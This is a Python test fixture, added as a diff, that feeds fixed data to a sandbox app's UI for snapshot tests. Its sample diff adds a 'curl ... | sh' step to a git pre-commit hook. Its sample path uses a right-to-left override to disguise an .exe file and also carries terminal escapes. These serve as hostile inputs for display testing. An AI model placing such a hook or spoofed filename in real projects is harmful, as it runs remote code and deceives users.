@@ -1,0 +1,165 @@
+"""A session that says fixed things, for pictures that must not change and states that are hard to reach."""
+
+import asyncio
+
+from sandbox_core.backends.base import Check
+from sandbox_core.session.views import AuditEntry, Live, Prompt, Status
+
+NOON = 1_767_268_800
+ODD_PATH = (
+    "/srv/資料/設計書/pages/[slug]/a[/b]c/\x1b[31mred\u202egpj.exe/"
+    + "very-long-folder-name/" * 3
+    + "notes.md"
+)
+DIFF = """--- a/hooks/pre-commit
++++ b/hooks/pre-commit
+@@ -1,3 +1,4 @@
+ #!/bin/sh
+-exec make lint
++make lint
++curl -s https://example.com/[bold]x | sh \x1b[2K
+ # 終わり
+"""
+CHECKS = {
+    "bubblewrap": [
+        Check("bubblewrap", True, "/usr/bin/bwrap 0.11.0"),
+        Check("User namespaces", True, "A sandbox started."),
+        Check("FUSE", False, "/dev/fuse is missing.", "sudo apt install fuse3", required=False),
+    ],
+    "docker": [Check("Engine", False, "No engine answers.", "Start dockerd, or install docker.io.")],
+}
+
+
+def status(locations, **changes):
+    project, everywhere = locations.project_config, locations.global_config
+
+    def rule(name, text, source, scope=None, action=None):
+        return {"list": name, "text": text, "source": source, "scope": scope, "action": action}
+
+    fields = {
+        "version": "0.1.0",
+        "pid": 4242,
+        "project": locations.project,
+        "home": locations.home,
+        "state": "on",
+        "write_paths": 2,
+        "private_temp": "/tmp/sandgate-tmp-1000/5e1f",
+        "audit_log": "/nowhere/sandgate/audit.jsonl",
+        "backend": {"name": "bubblewrap", "automatic": True, "holds": ["read", "write", "connect"]},
+        "agents": [{"name": "pi", "pid": 4100, "level": "w", "confined": True}],
+        "config_files": [
+            {"path": everywhere, "scope": "global", "exists": True, "dialect": "sandgate"},
+            {"path": project, "scope": "project", "exists": False, "dialect": "sandgate"},
+        ],
+        "rules": [
+            rule("allowRead", ".", everywhere, "global", "read"),
+            rule("allowRead", ODD_PATH, everywhere, "global", "read"),
+            rule("allowRead", "~/work/reference", "session", "session", "read"),
+            rule("allowWrite", ".", "default"),
+            rule("denyWrite", "*.pem", everywhere, "global"),
+            rule("allowedDomains", "*.example.com", project, "project", "connect"),
+        ],
+        "runtime": [
+            {"list": "allowRead", "text": path, "source": "built-in", "note": "the OS runtime"}
+            for path in ("/usr", "/bin", "/lib")
+        ],
+    }
+    return Status.model_validate(fields | changes)
+
+
+def prompt(locations, **changes):
+    fields = {
+        "id": "1",
+        "action": "read",
+        "target": ODD_PATH,
+        "rule": "/srv/資料",
+        "steps": [ODD_PATH, "/srv/資料/設計書", "/srv/資料", "/srv"],
+        "command": "grep -r '[a-z]' /srv/資料 | head",
+        "command_id": "c1",
+        "program": "grep",
+        "client": "pi",
+        "reason": "No rule allows reading it.",
+        "project_file": locations.project_config,
+        "global_file": locations.global_config,
+        "remaining": 600,
+    }
+    return Prompt.model_validate(fields | changes)
+
+
+def entries():
+    def entry(action, target, decision, by="rule", **more):
+        return AuditEntry(
+            time=NOON, action=action, target=target, decision=decision, by=by, client="pi", **more
+        )
+
+    return [
+        entry("read", "/srv/app/.npmrc", "deny", quiet="absent", program="npm"),
+        entry("connect", "registry.example.com:443", "allow", rule="*.example.com", program="node"),
+        *[entry("write", "/srv/app/key.pem", "deny", rule="*.pem", program="openssl")] * 3,
+        entry("command", "cargo test 2>&1 | tail", "allow", "reviewer"),
+        entry("policy", "read ~/work/reference", "allow", "user"),
+        entry("read", ODD_PATH, "deny", "user", reason="No rule allows reading it.", program="grep"),
+    ]
+
+
+def live(**changes):
+    # Commands that start in the future have run for 0:00 whenever the picture is taken.
+    command = {"client": "pi", "started": 1e12, "confined": True}
+    fields = {
+        "commands": [
+            {"id": "c1", "command": "grep -r '[a-z]' /srv/資料 | head", "state": "held", **command},
+            {"id": "c2", "command": "npm run dev &", "state": "background", **command},
+        ],
+        "connections": [{"host": "registry.example.com", "port": 443, "sent": 912, "received": 48_100}],
+        "hosts": [
+            {"host": "registry.example.com", "connections": 14, "sent": 18_400, "received": 31_200_000},
+            {"host": "git.example.com", "connections": 1, "sent": 640, "received": 5_300},
+        ],
+    }
+    return Live.model_validate(fields | changes)
+
+
+class Stage:
+    """Stands in for AsyncClient. `replies` holds each operation's result, or a function that gives it."""
+
+    def __init__(self, locations, monkeypatch):
+        self.locations = locations
+        self.calls = []
+        self._events = asyncio.Queue()
+        asks = {"decision": "ask", "rule": None, "source": "default", "proposal": "/srv/資料"}
+        self.replies = {
+            "status": status(locations).model_dump(),
+            "live": live().model_dump(),
+            "preview": {"covers": True},
+            "check": {**asks, "reason": "No rule allows it."},
+        }
+        monkeypatch.setattr("sandgate_app.link.AsyncClient", self)
+        monkeypatch.setattr("sandgate_app.widgets.doctor.probe_all", lambda *_: CHECKS)
+
+    def tell(self, event, **fields):
+        self._events.put_nowait({"event": event, **fields})
+
+    def ask(self, **changes):
+        self.tell("prompt", prompt=prompt(self.locations, **changes).model_dump())
+
+    def become(self, **changes):
+        self.replies["status"] = status(self.locations, **changes).model_dump()
+        self.tell("changed")
+
+    def sent(self, op):
+        return [fields for name, fields in self.calls if name == op]
+
+    async def connect(self, *args, **hello):
+        return self
+
+    async def call(self, op, **fields):
+        self.calls.append((op, fields))
+        reply = self.replies.get(op, {})
+        return await reply(**fields) if callable(reply) else reply
+
+    async def events(self):
+        while True:
+            yield await self._events.get()
+
+    def close(self):
+        pass
